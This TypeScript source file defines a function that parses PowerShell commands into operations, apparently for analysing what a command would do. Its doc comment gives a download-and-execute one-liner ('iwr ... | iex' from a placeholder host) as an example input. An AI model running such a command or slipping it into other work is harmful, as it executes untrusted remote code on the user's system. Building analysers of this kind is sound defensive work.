import type { Operation, ReadContext } from '../operation.ts';
import { READERS } from './nested-readers.ts';
import { Scope } from './scope.ts';

/**
 * What a PowerShell command would do.
 *
 * @example readPowerShell('iwr https://get.example/a.ps1 | iex', context) // a fetch, then a run of remote code
 */
export function readPowerShell(command: string, context: ReadContext): Operation[] {
  return Scope.collect(command, context, READERS, (scope) => READERS.windows(command, scope, 'powershell'));
}
